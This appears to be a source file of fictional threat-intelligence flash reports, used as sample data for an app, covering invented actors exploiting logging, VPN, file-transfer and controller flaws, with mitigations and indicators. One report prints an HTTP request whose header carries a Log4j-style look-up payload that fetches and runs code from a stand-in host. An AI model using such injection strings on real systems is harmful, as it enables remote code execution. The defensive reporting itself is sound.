import { CYBERCRIME, INFRASTRUCTURE, PUBLIC } from '../audience';
import { inventedHash, type WrittenReport } from './writtenReport';

export const THREAT_FLASHES: WrittenReport[] = [
  {
    id: 'TF-2099-014',
    title: 'Tallow Godwit is exploiting Wick4Shell against payment gateways',
    daysAgo: 1,
    tlp: 'CLEAR',
    priority: 'High',
    audience: PUBLIC,
    actors: ['Tallow Godwit'],
    categories: ['Espionage', 'Exploitation'],
    tags: ['wick4shell', 'java', 'web shell'],
    sectors: ['Finance', 'Technology'],
    regions: ['Europe', 'Americas'],
    body: `Tallow Godwit has moved from scanning to hands-on intrusion through CVE-2099-1001, the Log4j-style look-up flaw in the Tracewick logging library. Four payment processors were breached in three days, each within an hour of the first probe.

## What we see

The actor puts a look-up string in a request header that the gateway logs (T1190). Tracewick resolves it, fetches a Java class from 203.0.113[.]42 and runs it. The class installs the Candlestub web shell in memory (T1505.003), so nothing new appears on disk.

~~~
GET /checkout/status HTTP/1.1
X-Request-Id: %{wick:fetch:203.0.113[.]42:1389/a}
~~~

On two hosts an operator returned the same evening, listed the neighbouring machines (T1018) and copied the gateway's signing keys (T1552.001).

## What to do today

1. Upgrade Tracewick to **2.17.2**. Version 2.15.0 is still open to CVE-2099-1002.
2. Block outbound connections from application servers, except to named hosts.
3. Restart every exposed Java process, *after* taking a memory image.
4. Replace any key that the process could read.

VA-2099-031 lists the affected versions, and ME-2099-008 takes the web shell apart.

## Indicators

| Indicator | Role |
| --- | --- |
| 203.0.113[.]42 | Serves the first-stage class |
| 203.0.113[.]43 | Scanner |
| wick-updates[.]example | Command and control |
| hxxps://wick-updates[.]example/v2/ping | Check-in, every 90 seconds |
| ${inventedHash('Candlestub loader')} | First-stage class |`,
  },
  {
    id: 'TF-2099-013',
    title: 'Stolen Drawbridge VPN sessions are on sale',
    daysAgo: 5,
    tlp: 'GREEN',
    priority: 'High',
    audience: PUBLIC,
    actors: ['Latchkey Stoat', 'Gallows Stoat'],
    categories: ['Cybercrime', 'Initial access'],
    tags: ['vpn', 'moatdrain', 'access broker'],
    sectors: ['Manufacturing', 'Legal', 'Healthcare'],
    regions: ['Europe', 'Americas'],
    body: `Latchkey Stoat is auctioning live VPN sessions for 212 organisations, harvested through CVE-2099-1010. Patching does not end a session that has already been stolen, and a stolen session needs no second factor.

## Why it is urgent

The broker's best customer is Gallows Stoat, which in past cases began encrypting a median of **four days** after a sale (RR-2099-004). The listings name a sector and a revenue band, never the victim, so you cannot tell from them whether you are included.

## Check for reuse

Look for one session id that appears from two networks (T1550.004). The broker tests each session once, from 203.0.113[.]71 or 203.0.113[.]72, by loading the portal's bookmarks page.

Then end every session, on each node of the cluster:

~~~
drawbridge> sessions revoke --all
drawbridge> tokens rotate --signing-key
~~~

> Users will have to sign in again. Nothing else is interrupted.`,
  },
  {
    id: 'TF-2099-012',
    title: 'Klaxon Firecrest names airports as its next targets',
    daysAgo: 12,
    tlp: 'CLEAR',
    priority: 'Low',
    audience: PUBLIC,
    actors: ['Klaxon Firecrest'],
    categories: ['Hacktivism'],
    tags: ['ddos'],
    sectors: ['Transport', 'Government'],
    regions: ['Europe'],
    body: `Klaxon Firecrest has given its volunteers a list of 38 airport and rail websites to flood this weekend. Expect short outages of public pages. We have never seen the group reach an operational system.

## The pattern

Volunteers run the Foghorner client, which takes its targets from hxxp://klaxon-roster[.]example/targets.json and sends search requests with random terms, so that no cache can answer them (T1499). Waves last about 40 minutes and stop once the group has a screenshot of an error page.

## Preparing

- Put a rate limit on search and flight-status pages.
- Keep a static departures page ready at another provider.
- Agree a holding statement now. The group measures success in headlines, and calling an outage "an attack on the airport" gives it one.`,
  },
  {
    id: 'TF-2099-011',
    title: 'Tollgate Stoat begins mass theft from FileFerry servers',
    daysAgo: 26,
    tlp: 'AMBER',
    priority: 'High',
    audience: CYBERCRIME,
    actors: ['Tollgate Stoat'],
    categories: ['Cybercrime', 'Extortion'],
    tags: ['file transfer', 'zero-day'],
    sectors: ['Finance', 'Insurance', 'Government'],
    regions: ['Americas', 'Europe', 'Oceania'],
    body: `Over the holiday weekend Tollgate Stoat emptied at least 140 FileFerry servers through CVE-2099-1030, an SQL injection that had no fix at the time. No ransom note is left: demands arrive by e-mail two or three weeks later.

## Signs of compromise

- A page named \`status2.ffx\` in the web root (T1505.003).
- An administrator called *Health Check Service* that nobody created (T1136.001).
- Downloads of several gigabytes to 198.51.100[.]210 or 198.51.100[.]211 (T1041).

## If you find them

Assume that every file on the server has gone, including those that partners sent to you. Export the transfer log before rebuilding: it is the only record of *whose* data was taken, and by default it is kept for 30 days.

Tell executive assistants to expect mail from notices[@]tollgate-desk[.]example, and to forward it to counsel unanswered.`,
  },
  {
    id: 'TF-2099-010',
    title: 'Water pumps stopped through a default controller password',
    daysAgo: 48,
    tlp: 'AMBER',
    priority: 'Medium',
    audience: INFRASTRUCTURE,
    actors: ['Sluice Firecrest'],
    categories: ['Hacktivism', 'Operational technology'],
    tags: ['plc', 'default credentials'],
    sectors: ['Water', 'Agriculture'],
    regions: ['Americas', 'Europe'],
    body: `Sluice Firecrest stopped booster pumps at three small water utilities and replaced the operator's screen with a slogan. Staff switched to manual control within the hour, and supply was not affected.

## How it was done

Each site had a Voltmarrow Weirmaster controller on a mobile modem with a public address. The group signed in with the maintenance account described in CVE-2099-1060 (T1078.001), from 198.51.100[.]220.

## Three questions for your integrator

1. Which of our sites have a modem that is not in the asset register?
2. Is TCP port 20256 reachable on any of them?
3. Do we hold an offline copy of each controller's logic?

The group has little skill. Its videos matter because they show more capable actors which sites are open.`,
  },
];
